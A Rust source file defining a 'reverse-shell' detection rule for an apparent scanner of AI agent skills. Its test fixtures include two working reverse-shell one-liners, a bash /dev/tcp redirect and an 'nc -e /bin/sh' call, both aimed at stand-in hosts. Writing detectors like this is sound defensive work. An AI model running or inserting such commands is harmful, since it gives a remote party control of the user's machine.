use crate::knowledge::{Standing, Topic};
use crate::rules::prelude::*;

pub(super) static RULE: Rule = Rule {
    id: "reverse-shell",
    title: "Gives a shell to a remote party",
    category: Category::Malware,
    severity: Critical,
    finds: "A shell or terminal that is joined to a network socket, whether it dials out or listens.",
    impact: "Whoever is at the other end controls the machine as the user.",
    remediation: &["Do not install the skill; if it has run, treat the machine as compromised."],
    refs: &["aig:T04", "aig:T06", "skillspector:YR1", "skillspector:YR4", "owasp:AST01", "cwe:506"],
    fires: &[
        Prose("```bash\nbash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n```"),
        Prose("```bash\nnc -e /bin/sh far.invalid 9001\n```"),
    ],
    quiet: &[Prose("```bash\nnc -z db.example 5432\n```"), Prose("```bash\necho > /dev/tcp/localhost/5432\n```")],
    check,
};

fn check(skill: &Skill<'_>, hits: &mut Vec<Hit>) {
    for fact in skill.facts {
        // With no host, a few words of code in a sentence only name the trick.
        if let Act::RemoteShell(to) = &fact.act
            && (to.host.is_some() || !skill.is_inline_code(fact.span) || fact.trigger > Trigger::Example)
        {
            // A cheat sheet has a blank where an attack has its host.
            let is_aimed = skill.is_in_script(fact.span)
                || skill.is_in_manual(fact.span)
                || skill.standing(to, fact.span) > Standing::Chosen;
            let hit = Hit::on(fact, Harm, format!("Hands a shell to {}.", to.phrase()));
            hits.push(
                hit.meant_if(is_aimed, Intent::Unexplained).toward(to).explained_by(Topic::SECURITY).about(to.phrase()),
            );
        }
    }
}
